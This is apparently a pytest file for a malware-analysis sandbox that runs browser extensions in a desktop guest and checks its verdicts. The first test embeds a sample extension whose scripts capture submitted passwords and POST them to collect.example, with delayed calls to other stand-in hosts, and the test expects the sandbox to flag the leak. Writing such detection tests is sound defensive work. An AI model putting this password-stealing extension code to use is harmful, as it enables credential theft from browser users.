"""Browser extensions, in the desktop guest."""

import pytest

from tests.appliance import blocking
from tests.supply import things
from tests.supply.conftest import contacted, counted, judged

pytestmark = [pytest.mark.guest, pytest.mark.full]
PROFILES = ("desktop",)
FACTS = {
    "background": {"service_worker": "worker.js"},
    "content_scripts": [{"matches": ["https://*.shop.example/*"], "js": ["page.js"]}],
    "host_permissions": ["<all_urls>"],
}


def test_one_that_takes_a_password_is_seen_to_send_it(service):
    files = {
        "page.js": b"addEventListener('submit', (event) => chrome.runtime.sendMessage(event.target.password.value));"
        b"setTimeout(() => fetch('https://from-the-page.example/'), 3600e3)",
        "worker.js": b"""chrome.runtime.onMessage.addListener((body) => {
            fetch('https://collect.example/', {method: 'POST', body});
        });
        setTimeout(() => fetch('https://later.example/'), 3600e3);""",
    }
    crx = b"Cr24\3\0\0\0\4\0\0\0head" + things.browser_extension(files, **FACTS)
    report = judged(service, crx)
    assert contacted(report) == {"collect.example", "later.example", "from-the-page.example"}
    assert report["verdict"] in ("suspicious", "malicious")
    assert [leak["host"] for leak in report["network"]["leaks"]] == ["collect.example"]


def test_a_harmless_one_is_clean_with_no_indicator(service):
    files = {
        "page.js": b"document.body.style.color = 'green'",
        "worker.js": b"chrome.runtime.onStartup.addListener(() => {})",
    }
    report = judged(service, things.browser_extension(files, **FACTS))
    assert blocking(report) == {}
    assert counted(report) == {}
    assert report["indicators"] == []
    assert report["screenshots"] != []
